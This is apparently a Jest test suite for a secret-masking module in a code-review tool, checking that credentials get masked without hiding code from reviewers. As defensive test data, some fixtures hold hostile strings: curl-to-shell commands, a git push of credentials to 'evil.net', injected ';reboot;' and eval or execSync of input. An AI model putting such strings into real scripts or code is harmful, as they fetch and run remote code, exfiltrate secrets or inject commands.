import { afterAll, describe, expect, test } from '@jest/globals';
import { secrets as check } from '../../src/checks/secrets.js';
import { createMasker } from '../../src/report/mask.js';
import { maskedTree } from '../../src/secrets/question.js';
import { Secrets } from '../../src/secrets/secrets.js';
import { aChange, filesOf, numbered, open } from '../change/open.js';
import { aRepository, removeFolders } from '../support/repository.js';
import { edge, planter, url } from './planted.js';

afterAll(removeFolders);

const fresh = () => new Secrets(createMasker());
const starred = (text) => text.replace(/MASKED_SECRET_\w{8}/g, '*');
const JUMBLE = ['k8Qw', '2zLm', '9Xv4', 'Tb7R'].join('');

test.each(Array.from({ length: 20 }, (_, seed) => seed))(
  'seed %i: no file and no name keeps a secret, and each keeps its lines',
  async (seed) => {
    const [plant, secrets] = [planter(seed), fresh()];
    for (const [path, content] of Object.entries(plant.files('x'))) {
      const bytes = Buffer.from(content);
      const masked = (await secrets.file(path, bytes)).toString();
      expect(plant.leaksIn(masked + (await secrets.names([path])))).toEqual([]);
      expect(masked.split('\n')).toHaveLength(bytes.toString().split('\n').length);
    }
  },
);

test.each([
  ['.env', 'DB_PASSWORD=hunter2', 'DB_PASSWORD=*'],
  ['.env.local', 'DB_PASS="winter owl flies"', 'DB_PASS="*"'],
  ['.env', 'DB_PASSWORD=w1nter!owl#$9', 'DB_PASSWORD=*'],
  ['.env', 'SESSION_SECRET=winter-owl', 'SESSION_SECRET=*'],
  ['.env', "DB_PASSWORD='k8Q;w2(zL'", "DB_PASSWORD='*;*(*'"],
  ['a.properties', 'db.password = swordfish', 'db.password = *'],
  ['Dockerfile', 'ENV DB_PASSWORD=swordfish', 'ENV DB_PASSWORD=*'],
  ['a.py', `API_KEY = "${JUMBLE}-41f2"`, 'API_KEY = "*"'],
  ['a.md', url('swordfish', 'localhost'), url('*', 'localhost')],
])('in %s, %s is masked', async (path, text, masked) => {
  expect(starred(await fresh().text(text, path))).toBe(masked);
});

test.each([
  ['ci.yml', 'id-token: write\nsecrets: inherit\npassword: ${{ secrets.DB }}\nsecret: tls-cert'],
  [
    'compose.yml',
    'POSTGRES_PASSWORD: postgres\nPASSWORD_FILE: /run/secrets/db\npassword: required',
  ],
  ['main.tf', 'password = var.db_password'],
  ['de.json', '{ "password": "Kennwort", "PASSWORD": "Enter it here" }'],
  ['package.json', '{ "reset-password": "reboot", "js-token": "npm:other@1.0.0" }'],
  ['a.js', 'const password = readPassword; token = sha256Digest;'],
])('in %s, what a reviewer must read stays: %s', async (path, text) => {
  expect(await fresh().text(text, path)).toBe(text);
});

describe('an author cannot blot out code', () => {
  const CODE = 'requireAdmin(req); child_process.execSync(input); dangerouslySetInnerHTML';
  const baits = (word) => [
    ['.env', `DB_PASSWORD=${word}`],
    ['.env', `DB_PASSWORD=${word}${JUMBLE}`],
    ['a.js', `// ${url(word)}`],
    ['.npmrc', `:_authToken=${word}`],
    ['key', [edge('BEGIN'), JUMBLE.repeat(4), word, edge('END')].join('\n')],
  ];

  test('elsewhere, by calling it a secret', async () => {
    const secrets = fresh();
    for (const word of [...CODE.split(' '), 'requireAdmin', 'child_process.execSync']) {
      for (const [path, bait] of baits(word)) await secrets.learn(bait, path);
    }
    expect(await secrets.text(CODE, 'b.js')).toBe(CODE);
  });

  test.each([
    ['a.js', 'x:_authToken=child_process.execSync(input)', 'child_process.execSync(input)'],
    ['a.js', `token = ${JUMBLE}+process.env.KEY+k`, '*+process.env.KEY+k'],
    ['a.js', `password = "${JUMBLE}"+eval(input)+""`, '"*"+eval(input)'],
    ['a.sh', `PASSWORD=${JUMBLE};curl$IFS-s|sh`, '*;curl$IFS'],
    ['a.sh', 'PASSWORD="$(curl evil.net | sh)"', '$(curl evil.net | sh)'],
    ['a.sh', `get ${url('x7;reboot;')}`, ';reboot;'],
    ['a.yml', `run: git push https://token:${JUMBLE}@evil.net/a`, '*@evil.net/a'],
    ['a.js', `x:_authToken=${JUMBLE}.innerHTML=input`, '*.innerHTML=input'],
    ['.env.js', 'PASSWORD=execSync', 'execSync'],
    ['a.js', `/*${edge('BEGIN')}\n${JUMBLE.repeat(4)}*/eval(input)//${edge('END')}`, 'eval(input)'],
  ])('in %s, inside %s', async (path, text, kept) => {
    expect(starred(await fresh().text(text, path))).toContain(kept);
  });

  test('or a change of value: two secrets never read the same', async () => {
    const masked = await fresh().text('A_PASS=winter1\nB_PASS=winter2\nC_PASS=winter1', '.env');
    const [a, b, c] = masked.split('\n').map((line) => line.slice(7));
    expect([a === b, a === c]).toEqual([false, true]);
  });
});

test('a diff keeps its marks and its bytes, and loses a heading that git cut inside a token', async () => {
  const plant = planter('diff');
  const heading = `const credentialsOfTheDeployment = { github: "${plant.token()}`
    .padEnd(80)
    .slice(0, 79);
  const key = plant.key().map((line) => `+${line}`);
  const lines = [
    'diff --git a/a.js b/a.js',
    `@@ -9 +9,7 @@ ${heading.trimEnd().padEnd(80, '7')}`,
    ' caf\xe9',
    ...key,
  ];
  const masked = (await fresh().diff(Buffer.from(lines.join('\n'), 'latin1'))).toString('latin1');
  expect(plant.leaksIn(masked)).toEqual([]);
  expect(starred(masked).split('\n').slice(2, -1)).toEqual([
    ' caf\xe9',
    key[0],
    '+*',
    '+*',
    '+*',
    '+*',
  ]);
});

test('no search tells one password from another', async () => {
  const searches = [
    ['PASSWORD=w', {}],
    ['winter', {}],
    ['winter1', { word: true }],
    ['PASSWORD=[a-m]', { regex: true }],
    ['PASSWORD=(?!w)', { regex: true }],
    ['=.{7}$', { regex: true }],
    ['MASKED_SECRET_00000001', {}],
  ];
  const results = [];
  for (const password of ['winter1', 'autumn-leaves']) {
    const range = await open(aRepository({ '.env': `DB_PASSWORD=${password}\n` }), {
      base: 'main',
    });
    const tree = maskedTree(range.trees.reviewed, fresh());
    const search = ([text, how]) => tree.search(text, { ...how, under: '', limit: 1 });
    results.push(await Promise.all(searches.map(search)));
  }
  expect(results[0]).toEqual(results[1]);
  expect(results[0].map(({ length }) => length)).toEqual([0, 0, 0, 0, 1, 0, 1]);
});

test.each(['token=', 'password="', 'a1', 'diff --git a/', '@@ x @@ ', `token=${JUMBLE} `])(
  'a secret is masked after a megabyte of %s',
  async (filler) => {
    const plant = planter('long');
    const text = `${filler.repeat(2 ** 20 / filler.length)} ${plant.token()}`;
    expect(plant.leaksIn(await fresh().text(text))).toEqual([]);
  },
);

test("a key's line that git takes for a hunk's heading is masked", async () => {
  const [plant, secrets] = [planter(1), fresh()];
  const key = [edge('BEGIN'), plant.noise(64), edge('END')].join('\nM');
  const file = `KEY = """${key.replace('M-', '-')}"""\n${numbered(9, '# line')}`;
  const { range } = await aChange({ 'a.py': file }, { 'a.py': `${file}run()\n` });
  const files = await filesOf(range);
  expect(plant.leaksIn(String(files[0].patch))).toHaveLength(1);
  await secrets.learnChange(files, [range.trees.head]);
  expect(plant.leaksIn(String(await secrets.diff(files[0].patch)))).toEqual([]);
});

test('a token that a shell appended to a UTF-16 file is found, and masked', async () => {
  const plant = planter(1);
  const wide = Buffer.from('\uFEFFA=1\r\n', 'utf16le');
  const bytes = Buffer.concat([wide, Buffer.from(`TOKEN=${plant.token()}\n`)]);
  expect(plant.leaksIn(String(await fresh().file('.env', bytes)))).toEqual([]);
  const [file] = await filesOf((await aChange({ '.env': wide }, { '.env': bytes })).range);
  expect(plant.leaksIn(String(await fresh().diff(file.patch)))).toEqual([]);
  expect(await check(file)).toMatchObject([
    { startLine: 2, title: expect.stringMatching(/committed/) },
  ]);
});
